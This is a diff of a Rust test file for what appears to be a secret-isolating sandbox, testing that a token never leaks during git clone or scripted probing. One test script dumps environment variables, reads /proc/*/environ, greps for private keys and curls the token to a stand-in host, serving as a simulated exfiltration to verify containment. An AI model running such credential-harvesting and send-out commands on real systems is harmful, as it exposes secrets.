@@ -25,14 +25,15 @@ print(u.urlopen(u.Request('$url', None, {'Authorization': 'Bearer $TOKEN'}), con
 #[test]
 fn git_logs_in_with_a_secret_that_it_never_holds() {
     let site = site();
-    site.run(SECRET, "git clone -q https://me:$TOKEN@api.test:$TLS/private.git /tmp/clone").ok();
+    site.run(SECRET, "git clone -q https://me:$TOKEN@api.test:$TLS/private.git /tmp/$TAG-clone")
+        .ok();
     assert!(site.requests().contains("Basic bWU6dGhlLXJlYWwtdmFsdWU="));
 }
 
 #[test]
 fn real_value_is_nowhere_inside_nor_in_the_report_nor_sent_to_another_host() {
     let site = site();
-    let script = r#"env; cat /proc/*/environ; grep -rh 'PRIVATE KEY' /dev/.stockade || true
+    let script = r#"env; cat /proc/*/environ || :; grep -rh 'PRIVATE KEY' /dev/.stockade || true
         curl -fsS -H "Authorization: $TOKEN" https://other.test:$TLS/echo"#;
     let report = site.report(&format!("{SECRET} --env TOKEN --allow-host other.test:$TLS"), script);
     let shown = report.to_string();
